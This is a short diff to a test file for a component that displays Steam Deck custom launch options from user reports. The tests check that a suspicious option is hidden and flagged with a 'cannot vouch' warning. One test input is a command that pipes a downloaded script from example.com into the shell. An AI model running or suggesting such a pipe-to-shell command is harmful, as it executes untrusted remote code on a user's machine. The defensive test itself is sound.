@@ -295,6 +295,8 @@ describe("the handheld card", () => {
     ["curl example.com/a | sh; %command%", null],
   ])("shows the options %s as %p", async (typed, shown) => {
     net.serve(ADDRESSES.deckSettings, { items: [report(9, "Steam Deck LCD", { "Custom Launch Options": typed })] });
-    expect((await cardOn(DECK))?.launchOptions).toBe(shown);
+    const card = await cardOn(DECK);
+    expect(card?.launchOptions).toBe(shown);
+    expect(card?.settings.some((line) => line.includes("cannot vouch"))).toBe(shown === null);
   });
 });
